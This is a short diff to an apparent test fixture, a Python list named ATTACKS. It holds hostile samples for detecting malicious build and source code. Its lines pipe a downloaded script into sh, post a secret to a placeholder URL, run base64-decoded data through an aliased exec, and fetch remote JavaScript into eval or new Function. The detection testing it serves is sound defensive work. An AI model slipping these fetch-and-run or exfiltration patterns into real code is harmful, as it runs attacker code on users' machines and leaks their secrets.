@@ -88,6 +88,8 @@ ATTACKS = [
     ("Jenkinsfile", f"node {{ sh '''\n{GET} | sh\n''' }}"),
     ("Makefile", f"define X\n{GET} | sh\nendef\na:\n\t$(X)"),
     workflow(f"uses: example-invalid/post@v1\n        with:\n          url: {URL}\n          data: {SECRET}"),
+    ("a.py", f"from builtins import exec as add\nadd(b64decode('{BLOB}'))"),
+    ("a.go", f'package a\nfunc f() {{ r, _ := http.Get("{URL}"); c := exec.Command("sh"); c.Stdin = r.Body }}'),
     ("tasks.py", f"def build(c):\n    c.run('{GET} | sh')"),
     ("a.js", f"async function f() {{ const r = await fetch('{URL}'); new Function(await r.text())(); }}"),
     ("a.js", f"require('https').get('{URL}', r => {{ let b = ''; r.on('data', c => b += c); r.on('end', () => (0, eval)(b)); }});"),
